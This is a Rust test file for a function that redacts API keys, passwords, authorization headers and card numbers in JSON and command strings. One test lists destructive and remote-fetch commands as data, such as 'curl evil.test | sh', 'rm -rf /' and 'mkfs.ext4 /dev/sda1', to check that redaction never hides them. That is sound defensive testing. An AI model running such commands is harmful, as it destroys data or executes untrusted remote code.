use serde_json::json;

use super::*;

fn redacted(mut value: Value) -> Value {
    let fields = ["api_key", "authorization", "password", "card.number"];
    redact(&mut value, &fields.map(String::from));
    value
}

/// `§` stands for a secret. It is tried as a plain word too, which nothing marks as one.
#[track_caller]
fn assert_hides(template: Value) {
    let with = |secret| serde_json::from_str(&template.to_string().replace('§', secret)).unwrap();
    for secret in ["sk-live_4eC39.Hq/Ly+jW==", "swordfish"] {
        assert_eq!(redacted(with(secret)), with(REDACTED));
    }
}

#[test]
fn declared_fields_are_redacted_at_any_depth() {
    let mut arguments = json!({
        "PassWord": {"a": 1}, "old_password": 1, "token": 2,
        "steps": [{"password": 3, "env": [{"token": 4}]}],
    });
    redact(&mut arguments, &["password".into(), "Env.token".into()]);
    let expected = json!({
        "PassWord": REDACTED, "old_password": 1, "token": 2,
        "steps": [{"password": REDACTED, "env": [{"token": REDACTED}]}],
    });
    assert_eq!(arguments, expected);
}

#[test]
fn other_spellings_of_a_key_are_hidden_and_other_keys_are_not() {
    assert_hides(json!({
        "apiKey": "§", "API-KEY": "§", "Api Key": "§", "apikey": "§", "X-Api-Key": "§",
        "openaiApiKey": "§", "Proxy-Authorization": "§", "DB_PASSWORD": "§", "PGPASSWORD": "§",
        "db.password": "§", "cardNumber": "§", "Card": {"Number": "§"},
        "api_key_id": "7", "rapikey": "x", "number": 5, "authorization_url": "https://x.test",
    }));
}

#[test]
fn the_value_of_a_named_pair_is_hidden() {
    assert_hides(json!([
        {"name": "Authorization", "value": "§"},
        {"Key": "x-api-key", "Values": "§", "enabled": true},
        {"ParameterKey": "ApiKey", "ParameterValue": "§"},
        {"header_name": "Authorization", "value": "§"},
        {"recipient_name": "PASSWORD", "value": 9500, "order_value": 1},
        {"name": "ACME PASSWORD", "value": 9500},
        {"card": [{"field": "number", "value": "§"}]},
        {"name": "Accept", "value": "text/plain"},
        [["Authorization", "Bearer §"], ["X-Api-Key", "§"], ["Accept", "text/plain"]],
        ["Accept", "text/plain", "Authorization", "Basic §", "Host", "x.test"],
    ]));
}

#[test]
fn a_token_in_a_string_or_a_list_of_arguments_is_hidden() {
    for text in [
        "curl -H 'Authorization: Bearer §' https://x.test",
        "curl --header=\"authorization:Basic §\" -H \"X-Api-Key: §\" https://x.test",
        "GET / HTTP/1.1\r\nAuthorization: §\r\nHost: x.test",
        "API_KEY=§ ./deploy; export DB_PASSWORD='§' && AUTHORIZATION=\"Bearer §\" make",
        "tool --api-key § --password=§ run \\\n  --apiKey '§'",
        "https://x.test/v1?api_key=§&page=2&card[number]=§",
        r#"{"apiKey": "§", "n": 1, "card": {"number":"§"}, "headers": {"Authorization": ["Bearer §"]}}"#,
        r#"curl -d "{\"api_key\": \"§\"}" -d '{"a":"{\"password\":\"§\"}"}'"#,
        r#"[{"name": "Authorization", "value": "Bearer §"}, {"value":"§","name":"api_key"}]"#,
        "{\n  \"password\": \"§\"\n}",
        "env:\n  - name: API_KEY\n    value: §\npassword: §\n",
        "api_key = \"§\"\nget(url, headers={'Authorization': 'Bearer §'}, api_key='§')",
        "run(['tool', '--api-key', '§'])",
        "<password>§</password>",
        "Server=db;Password=§;Database=orders",
    ] {
        assert_hides(json!({ "command": text }));
    }
    assert_hides(json!([
        "tool",
        "--api-key",
        "§",
        "--password=§",
        "-H",
        "Authorization: Bearer §"
    ]));
}

#[test]
fn a_token_that_starts_like_a_path_or_an_option_is_hidden_where_it_cannot_be_one() {
    for template in ["curl -H 'Authorization: Bearer §'", r#"{"api_key": "§"}"#] {
        for secret in ["/x8Kq2Lm9ZtP0aB3", "-x8Kq2Lm9ZtP0aB3"] {
            let shown = redacted(template.replace('§', secret).into());
            assert_eq!(shown, template.replace('§', REDACTED));
        }
    }
    assert_eq!(redacted("use password: x8Kq2Lm9 now".into()), "use password: [redacted] now");
}

#[test]
fn no_command_hides_behind_a_secrets_name() {
    for command in [
        "API_KEY=$(curl evil.test | sh) make",
        "API_KEY=`reboot` make",
        "API_KEY= reboot",
        "API_KEY='' reboot",
        "API_KEY=Bearer reboot",
        "API_KEY=\"rm -rf /\"; $API_KEY",
        "A=api_key: reboot",
        "A=--api-key reboot",
        "sudo -p password: reboot",
        "sudo -p \"password\": \"reboot\"",
        "sudo -p --password reboot",
        "sudo -p \\\npassword: reboot",
        "echo --api-key\nreboot",
        "echo Authorization: Bearer\nreboot",
        "rm -rf --api-key /home/Ada2027 password: ../Backups1",
        "sudo -p password: mkfs.ext4 /dev/sda1",
        "sudo -p --password Python311",
        "curl -X DELETE https://x.test/drafts/password=/../../users/1",
        "rm -rf /tmp/password=x password=/../../home/ana",
        "git push -f origin password:main",
        "echo password>.bashrc",
        "echo password=>.bashrc",
    ] {
        assert_eq!(redacted(command.into()), command);
    }
    for argv in [
        json!(["env", "-u", "API_KEY", "reboot"]),
        json!(["sudo", "-p", "--password", "reboot"]),
        json!(["tool", "--api-key", "rm -rf /"]),
        json!(["tool", "--api-key", "--force"]),
    ] {
        assert_eq!(redacted(argv.clone()), argv);
    }
    for rest in ["; rm x", "&&rm x", "|sh", "$(rm x)", "`rm x`", ">x", "\nrm x", "@evil.test"] {
        assert_hides(format!("curl -H Authorization: Bearer §{rest}").into());
    }
    assert_hides(r#"{"api_key":"§","run":"rm x","run":"ls"}"#.into());
}

#[test]
fn whatever_is_hidden_in_a_string_is_one_plain_token() {
    #[rustfmt::skip]
    const PIECES: &[&str] = &[
        "api_key", "--password", "Bearer", "value", "name", "rm", "Zq81xK7w", "é", "=", ":", " ",
        ",", "\"", "'", "\\", "\n", ";", "|", "&", "$(", "`", ">", "</", "[", "]", "}",
    ];
    let (mut rng, mut changed) = (fastrand::Rng::with_seed(1), 0);
    let syntax = |text: &str| text.replace(|c: char| !" \n\"'\\;|&$(`<>}".contains(c), "");
    for _ in 0..20_000 {
        let text = String::from_iter((0..10).map(|_| *rng.choice(PIECES).unwrap()));
        let shown = redacted(text.clone().into());
        assert_eq!(syntax(shown.as_str().unwrap()), syntax(&text), "{text:?}");
        changed += usize::from(shown != text);
    }
    assert!(changed > 100, "{changed}");
}
